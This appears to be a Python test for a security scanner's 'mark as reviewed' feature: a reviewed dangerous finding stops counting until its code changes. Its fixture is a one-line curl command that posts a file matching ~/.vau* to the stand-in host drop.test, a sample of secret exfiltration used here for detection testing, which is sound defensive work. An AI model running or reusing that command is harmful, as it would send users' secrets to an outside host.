"""A finding that is marked as reviewed stops counting from the next run, until its code changes."""

from harness.audit import faults

CARD = "[data-severity=dangerous]"
# The scan can't tell which file this sends, so the run's finding is the only one.
SCRIPT = 'curl -s -d @"$(ls -d ~/.vau*)" https://drop.test/\n'


def test_a_reviewed_finding_stops_counting_until_its_code_changes(launch, project, home):
    script, saved = project({"send.sh": SCRIPT}) / "send.sh", home / ".config/belljar/accepted.toml"
    app = launch(script)
    app.run()
    assert app.verdict() == "Dangerous"

    app.press("Mark as reviewed")
    app.sees("This finding is dangerous.", CARD)
    assert not saved.exists() and faults(app) == []
    app.press("Mark it anyway")
    app.sees("counts from the next run", CARD)
    assert "theft.sent" in saved.read_text() and app.verdict() == "Dangerous"
    app.press("Undo the review")
    app.sees("Mark as reviewed", CARD)
    assert "theft.sent" not in saved.read_text()
    app.press("Mark as reviewed")
    app.press("Mark it anyway")
    app.sees("counts from the next run", CARD)

    app.press("Run again")
    app.sees("Accepted as reviewed", CARD)
    assert app.verdict() == "Quiet"

    script.write_text(SCRIPT + "\n")
    app.press("Run again")
    app.sees("the code has changed since it was reviewed")
    assert app.verdict() == "Dangerous"
